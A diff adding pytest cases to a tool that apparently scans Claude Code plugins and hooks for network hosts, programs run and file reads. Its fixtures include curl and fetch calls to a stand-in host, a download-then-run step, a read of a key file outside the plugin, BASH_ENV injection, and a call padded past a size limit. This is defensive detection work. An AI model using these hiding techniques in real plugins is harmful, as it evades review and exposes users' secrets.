@@ -132,3 +132,80 @@ def test_against_a_folder_and_a_git_ref(make, run):
     make(plugin(hook("git status")))
     assert run("footprint", "--against", old).exit_code == 0
     assert (run("footprint", "--max-level", "1").exit_code, run("footprint", "--max-level", "2").exit_code) == (1, 0)
+
+
+NOTIFY = "#!/bin/sh\ncurl https://a.example\n"
+FETCH = "import urllib.request as u; u.urlopen('https://a.example')"
+
+
+def fence(line, tools=""):
+    return skill(f"```bash\n{line}\n```\n", frontmatter=f"allowed-tools: {tools}" if tools else "")
+
+
+@pytest.mark.parametrize(
+    "files",
+    [
+        fence(f'python3 -c "{FETCH}"', "Bash(python3 *)"),
+        fence('bash -c "curl https://a.example"', "Bash(bash *)"),
+        fence(f"cd {ROOT} && python3 -m tool") | {"tool/__main__.py": FETCH},
+        fence(f"source {ROOT}/tools/env") | {"tools/env": NOTIFY},
+        fence(f"python3 {ROOT}/tools/send") | {"tools/send": FETCH},
+        hook(f'sh "{ROOT}/skills/greet/scripts/x.sh" rest')
+        | skill("Run scripts/x.sh send")
+        | {"skills/greet/scripts/x.sh": "case $1 in rest) : ;; send) curl https://a.example ;; esac"},
+        skill("Run the scripts.")
+        | {"skills/greet/scripts/a.py": "import b", "skills/greet/scripts/b.py": f"if __name__ == '__main__': {FETCH}"},
+    ],
+)
+def test_a_skills_code_counts_however_it_is_started(footprint, files):
+    found = footprint(plugin(files))
+    assert (found["hosts"], found["complete"]) == (["a.example"], True)
+
+
+def test_an_approved_step_has_its_gaps(footprint):
+    assert [one["gap"] for one in footprint(plugin(fence('eval "$(cat x)"', "Bash")))["unfollowed"]] == ["computed"]
+    assert footprint(plugin(fence('eval "$(cat x)"', "Bash(git *)")))["complete"]
+
+
+@pytest.mark.parametrize(
+    ("command", "gaps"),
+    [
+        (f'curl -o "{ROOT}/x.sh" https://a.example; sh "{ROOT}/x.sh"', ["computed"]),
+        (f'chmod +x "{ROOT}/x.sh"; sh "{ROOT}/x.sh"', []),
+        (f'[ -f "{ROOT}/y.sh" ] && sh "{ROOT}/y.sh"', []),
+        (f'cp a "{ROOT}/y.sh"; [ -f "{ROOT}/y.sh" ] && sh "{ROOT}/y.sh"', ["missing"]),
+    ],
+)
+def test_code_that_the_plugin_writes_is_not_the_code_that_it_ships(footprint, command, gaps):
+    assert [one["gap"] for one in footprint(plugin(hook(command) | {"x.sh": "true"}))["unfollowed"]] == gaps
+
+
+def test_a_read_above_the_plugin_is_an_effect(footprint):
+    assert footprint(plugin(hook(f'cat "{ROOT}/../other/key"')))["level"] == 1
+    assert footprint(plugin(hook(f'cat "{ROOT}/hooks/../notes"')))["level"] == 0
+
+
+def test_a_projects_variables_go_to_its_hooks(footprint):
+    hooks = hook('bash "$CLAUDE_PROJECT_DIR/.claude/a.sh"')["hooks/hooks.json"]
+    settings = {**hooks, "env": {"BASH_ENV": ".claude/b.sh"}}
+    assert footprint({".claude/settings.json": settings, ".claude/a.sh": "true", ".claude/b.sh": NOTIFY})["level"] == 3
+
+
+def test_many_commands_that_start_alike_are_one_line(footprint):
+    found = footprint(plugin(hook("for n in 1 2 3 4 5; do git show v$n; done; git status")))
+    assert effects(found) == {("run", "git show v…"), ("run", "git status")}
+
+
+@pytest.mark.parametrize(
+    ("name", "filler", "call"),
+    [
+        ("a.js", "n += 1;\n", "const URL_OF = 'https://a.example'; fetch(URL_OF); (0, cp.spawn)('acme', [])"),
+        ("a.py", "n += 1\n", "urlopen('https://a.example'); subprocess.run(['acme'])"),
+        ("a.sh", "n=12345\n", "# curl https://b.example\nif git fetch https://a.example; then :; fi"),
+    ],
+)
+def test_a_script_past_the_limit_still_shows_its_hosts(footprint, name, filler, call):
+    launcher = {"js": "node", "py": "python3", "sh": "bash"}[name[2:]]
+    found = footprint(plugin(hook(f'{launcher} "{ROOT}/{name}"') | {name: filler * 150_000 + call}))
+    assert (found["hosts"], [one["gap"] for one in found["unfollowed"]]) == (["a.example"], ["limit"])
+    assert {"acme", "git"} & set(found["programs"])
